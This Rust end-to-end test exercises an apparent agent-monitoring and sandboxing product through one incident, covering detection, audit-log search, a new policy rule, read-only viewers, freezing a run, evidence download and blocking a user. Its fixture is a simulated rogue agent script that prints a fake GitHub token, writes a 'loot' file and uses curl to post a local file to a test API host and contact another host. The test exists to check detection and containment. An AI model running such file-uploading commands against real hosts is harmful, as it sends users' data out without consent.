//! An incident, from its alert to its evidence, and the care of the nodes afterwards.

use std::io::Write;
use std::net::TcpListener;
use std::process::{Child, Stdio};

use base64::{Engine, prelude::BASE64_STANDARD};
use nix::sys::signal::Signal;
use serde_json::json;
use stockade_protocol::Blob;

use super::browser::Browser;
use super::site::Site;
use crate::approvals::webhook::{KEY, receive};
use crate::fleet::rig::{Caller, outcome, own_address};
use crate::harness::{Decoys, Finish, wait_until};
use crate::network::world::World;

/// It prints a made-up token, calls home, knocks at another host, and waits for a line between acts.
const AGENT: &str = r#"
    printf 'ghp_%s\n' $(seq 1000 1008 | tr -d '\n')
    echo loot >/tmp/loot
    curl -s -d @brief.txt $API/hello >/dev/null
    curl -s $(yes https://other.test/ | head -7)
    read; curl -s $API/admin >/dev/null
    read"#;
const BRIEF: &str = "the brief\n";

struct Incident {
    browser: Browser,
    agent: Child,
    run: String,
    mallory: Caller,
    site: Site,
    world: World,
}

#[test]
fn an_incident_is_found_stopped_and_kept_as_evidence() {
    let mut incident = Incident::begin();
    incident.is_found();
    incident.a_new_rule_takes_effect_under_a_steady_page();
    incident.a_viewer_can_only_look();
    incident.is_frozen_and_its_files_are_kept();

    let Incident {
        browser,
        agent,
        mallory,
        mut site,
        ..
    } = incident;
    browser.confirms("Stop");
    browser.sees(".facts", "cancelled");
    outcome(agent).fails(125, &["cancelled by `admin`"]);
    browser.sees("h2", "Network");
    blocks_and_suspends(&browser, &mallory);
    super::nodes::tends(&browser, &site);
    site.nodes[1].stop(Signal::SIGTERM);
    super::nodes::removes_the_dead(&browser, &site);
}

impl Incident {
    /// Starts the agent, and waits for the alert that names its run.
    fn begin() -> Self {
        let (world, hook) = (World::start(), TcpListener::bind("127.0.0.1:0").unwrap());
        hook.set_nonblocking(true).unwrap();
        let url = format!("http://{}/hook", hook.local_addr().unwrap());
        let secret = format!("whsec_{}", BASE64_STANDARD.encode(KEY));
        let secret = world.files.file("hook-secret", secret);
        let flags = ["--webhook", &url, "--webhook-secret", &secret];
        let site = Site::start_at([own_address(), own_address()], &flags, &world.host_env());
        push(&site, &world, "");

        let admin = &site.first.admin;
        let mallory = admin.user("mallory", &["--group", "contractors"]);
        world.files.file("input/brief.txt", BRIEF);
        let api = format!("--env=API=https://api.test:{}", world.https);
        let flags = ["--task=agent", &api, "--in", &world.files.path("input")];
        let agent = mallory.bash(&flags, AGENT).stdin(Stdio::piped()).start().0;
        let (_, alert) = receive(&hook, 204);
        assert_eq!(alert["type"], "finding.reported");
        Self {
            browser: site.browser(admin),
            agent,
            run: alert["data"]["run"].as_str().unwrap().to_owned(),
            mallory,
            site,
            world,
        }
    }

    fn is_found(&self) {
        let Self { browser, run, .. } = self;
        self.mallory.bash(&[], "true").finish().ok();
        browser.press("Audit log");
        browser.sees("tbody", "token created");
        browser.press("The last hour");
        browser.sees("[aria-pressed=true]", "The last hour");
        browser.press("Everything refused");
        browser.lacks("tbody", "token created");
        browser.sees("tbody", "other.test");
        browser.searches("host", " api.test ");
        browser.sees("main", "No record matches");
        browser.press("Decision");
        browser.sees("tbody", "api.test");

        browser.press("Runs");
        browser.sees("tbody", "exit 0");
        browser.press("Running");
        browser.lacks("tbody", "exit 0");
        browser.sees("tbody", "connect other.test");
        browser.searches("caller", "admin");
        browser.sees("main", "No run matches");
        browser.press("Clear");
        browser.sees("tbody", "exit 0");
        browser.searches("id", &format!(" {} ", run[run.len() - 6..].to_lowercase()));
        browser.lacks("tbody", "exit 0");
        browser.press(run);

        browser.sees("tr", "a GitHub token\tstandard output");
        browser.sees("tr", "curl -s -d @brief.txt");
        browser.sees("tr", &Blob::sha256(BRIEF.as_bytes()).hex());
        browser.sees("td a", &format!("api.test:{}", self.world.https));
        browser.sees("tr", "7\tconnect\tother.test");
        assert!(!browser.texts("main")[0].contains("ghp_1000"));
    }

    fn a_new_rule_takes_effect_under_a_steady_page(&mut self) {
        let browser = &self.browser;
        let place = "const link = document.querySelector('[href*=\"audit?host\"]');";
        browser.script(&format!(
            "{place} document.body.style.minHeight = '300vh';
             link.focus(); window.held = link; scrollTo(0, 400)"
        ));
        let forbid = r#"@id("no-admin") forbid (principal, action == Action::"request", resource)
            when { context.path == "/admin" };"#;
        push(&self.site, &self.world, forbid);
        writeln!(self.agent.stdin.as_ref().unwrap()).unwrap();
        browser.sees("h2", "8 so far");
        browser.sees(".rule", "no-admin");
        let is_steady =
            "return document.activeElement === held && held.isConnected && scrollY >= 400";
        assert_eq!(browser.script(is_steady), true);

        browser.press("no-admin");
        browser.sees("h1", "Revision 3");
        browser.sees(".marked", "no-admin");
    }

    fn a_viewer_can_only_look(&self) {
        let (browser, admin) = (&self.browser, &self.site.first.admin);
        browser.press("Sign out");
        browser.sign_in(&admin.user("vera", &["--role", "view"]).token);
        browser.sees("#caller", "vera");
        for (page, text) in [
            (format!("runs/{}", self.run), "Programs"),
            ("blocks".into(), "Nothing is blocked"),
            (format!("fleet/{}", self.site.nodes[0].name), "Last pass"),
        ] {
            browser.visit(&page);
            browser.sees("main", text);
            assert_eq!(browser.texts("main button:not(.more)"), [""; 0], "{page}");
        }
        browser.press("Sign out");
        browser.sign_in(&admin.token);
        browser.sees("#caller", "admin");
    }

    fn is_frozen_and_its_files_are_kept(&self) {
        let (browser, page) = (&self.browser, format!("runs/{}", self.run));
        browser.visit(&page);
        browser.confirms("Freeze");
        browser.sees(".notice", "Frozen by admin");
        browser.press("Blocks");
        browser.sees("tr", &self.run);
        browser.confirms("Thaw");
        browser.lacks("tr", &self.run);
        browser.visit(&page);
        browser.confirms("Freeze");
        browser.sees(".facts", "frozen");

        browser.confirms("Keep evidence");
        browser.press("Open the evidence");
        browser.types("[type=search]", "loot");
        browser.sees("tr", &Blob::sha256(b"loot\n").hex());
        let (hash, folder) = (browser.texts(".facts .digest").remove(0), Decoys::new());
        let saving = json!({"behavior": "allow", "downloadPath": folder.path("")});
        let order = json!({"cmd": "Browser.setDownloadBehavior", "params": saving});
        browser.send("/goog/cdp/execute", order).unwrap();
        browser.confirms("Download");
        let id = browser.texts(".heading code").remove(0);
        wait_until("the archive is saved whole", || {
            let archive = std::fs::read(folder.path(&format!("evidence-{id}.tar")));
            archive.is_ok_and(|archive| Blob::sha256(&archive).hex() == hash)
        });
        browser.press("Evidence");
        browser.sees("tr", &id);
        browser.visit(&page);
        browser.sees("tr", "kept files fetched");
    }
}

fn push(site: &Site, world: &World, cedar: &str) {
    let cedar = world.permit("request", "true") + cedar;
    let folder = world.policies(&cedar, "[tasks.agent]\nrecord_programs = true\n");
    let push = ["policy", "push", "--wait", &folder];
    site.first.admin.call(&push).ok();
}

/// It starts on the page of one of Mallory's runs.
fn blocks_and_suspends(browser: &Browser, mallory: &Caller) {
    let run = || mallory.bash(&[], "true").finish();
    browser.press("Block");
    browser.press("The group contractors");
    browser.clicks("dialog .primary");
    browser.sees("dialog .good", "2 of 2 nodes confirmed");
    browser.press("Close");
    run().fails(126, &["blocked"]);
    browser.confirms("Suspend");
    browser.sees("dialog .good", "It is suspended");
    browser.press("Close");
    run().fails(125, &["suspended"]);

    browser.press("Blocks");
    browser.sees("tr", "group\tcontractors");
    browser.confirms("Reinstate");
    browser.sees("main", "Nobody is suspended");
    browser.confirms("Unblock");
    browser.sees("main", "Nothing is blocked");
    wait_until("Mallory can run again", || run().code == 0);
}
